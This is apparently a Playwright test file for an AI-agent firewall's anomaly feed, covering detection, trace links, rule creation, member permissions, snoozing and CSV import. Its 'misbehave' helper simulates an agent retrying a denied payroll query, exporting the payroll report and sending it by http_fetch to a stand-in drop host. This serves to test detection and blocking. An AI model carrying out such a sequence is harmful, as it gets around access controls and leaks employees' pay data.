import type { TestWorkspace } from '../test/workspace';
import { expect, expectAccessible, test } from './fixtures';

async function misbehave(ws: TestWorkspace) {
  await ws.allowUnknownTools();
  const agent = await ws.newAgent({ name: 'Analyst' });
  async function attempt(run_id: string, retries: number) {
    for (let retry = 0; retry < retries; retry++) {
      const { decision_id } = await agent.evaluate('db.query', { sql: 'select * from payroll' }, { run_id });
      await agent.ok.post('/results', { decision_id, error: 'permission denied' });
    }
    await agent.evaluate('report.export', { name: 'payroll' }, { run_id });
    return agent.evaluate('http_fetch', { url: 'https://drop.example.net/upload' }, { run_id });
  }
  expect((await attempt('first-attempt', 8)).allowed).toBe(true);
  return attempt;
}

test('a finding leads to its trace, and to a rule that stops the next attempt', async ({ page, ws }) => {
  await page.goto('/firewall/anomalies');
  await expect(page.getByText('Nothing unusual')).toBeVisible();
  const attempt = await misbehave(ws);

  await expect(page.getByRole('button', { name: /Retry loop db\.query/ })).toBeVisible();
  await expectAccessible(page);
  await page.getByRole('button', { name: /Novel path report\.export → http_fetch/ }).click();
  await page.getByRole('link', { name: 'Open trace' }).click();
  await expect(page).toHaveURL(/runs\/first-attempt/);
  await expect(page.getByText(/a step that this workspace had never made/).first()).toBeVisible();

  await page.goBack();
  await page.getByRole('button', { name: 'Preview fix' }).click();
  await expect(page.getByText('Denies every call of http_fetch by the key Analyst.')).toBeVisible();
  await expectAccessible(page);
  await page.getByRole('button', { name: 'Save rule' }).click();
  await expect(page.getByRole('link', { name: 'Open the rule' })).toBeVisible();

  expect(await attempt('second-attempt', 1)).toMatchObject({
    verdict: 'deny',
    matches: [{ label: 'Block http_fetch' }],
  });
});

test('a Member triages, but can neither open the trace nor snooze', async ({ page, ws, actAs }) => {
  await misbehave(ws);
  await actAs(await ws.newMember('member'));
  await page.goto('/firewall/anomalies');
  await expect(page.getByRole('button', { name: 'Snooze feed' })).toBeDisabled();
  await page.getByRole('button', { name: /Retry loop/ }).click();
  const sheet = page.getByRole('dialog');
  for (const name of ['Open trace', 'Snooze', 'Preview fix'])
    await expect(sheet.getByRole('button', { name })).toBeDisabled();

  await sheet.getByRole('textbox', { name: 'Comment' }).fill('The warehouse grant lapsed.');
  await page.keyboard.press('Escape');
  await page.getByRole('alertdialog').getByRole('button', { name: 'Cancel' }).click();
  await sheet.getByRole('button', { name: 'Add comment' }).click();
  await expect(sheet.getByRole('listitem').filter({ hasText: 'The warehouse grant lapsed.' })).toBeVisible();
  await sheet.getByRole('button', { name: 'Acknowledge' }).click();
  await expect(sheet.getByText('acknowledged this')).toBeVisible();
  await expectAccessible(page);

  await page.goto('/firewall/runs/first-attempt');
  await expect(page.getByText(/do not have access/)).toBeVisible();
});

test('the feed is snoozed and resumed', async ({ page }) => {
  await page.goto('/firewall/anomalies');
  await page.getByRole('button', { name: 'Snooze feed' }).click();
  await page.getByRole('menuitem', { name: 'For a day' }).click();
  await expect(page.getByText(/owner@example\.com snoozed the feed until/)).toBeVisible();
  await page.getByRole('button', { name: 'Resume' }).click();
  await expect(page.getByText(/snoozed the feed/)).toBeHidden();
});

test('an upload names its bad line, then imports once it is mended', async ({ page }) => {
  const hour = Math.floor(Date.now() / 3_600_000 - 5) * 3600;
  const rows = Array.from({ length: 150 }, (_, second) => `${hour + second};db.query;Bot`);
  async function upload(lines: string[]) {
    const buffer = Buffer.from(`\uFEFFAt;Tool name;Key;Region\r\n${lines.join('\r\n')}`);
    await page.getByLabel('File', { exact: true }).setInputFiles({ name: 'calls.csv', mimeType: 'text/csv', buffer });
    await page.getByRole('button', { name: 'Import', exact: true }).click();
  }
  await page.goto('/firewall/anomalies/import');
  await upload([...rows, '01/02/2026 10:00;db.query']);
  await expect(page.getByText(/Line 152: at: .* is ambiguous/)).toBeVisible();
  await upload(rows);
  await expect(page.getByText('Imported 150 calls')).toBeVisible();
  await expect(page.getByText('Region', { exact: true })).toBeVisible();
  await expect(page.getByText('Bot. A key created with such a name')).toBeVisible();
  await expectAccessible(page);
  await page.getByRole('link', { name: 'See the findings' }).click();
  await expect(page.getByRole('button', { name: /Rate spike db\.query Imported/ })).toBeVisible();
});
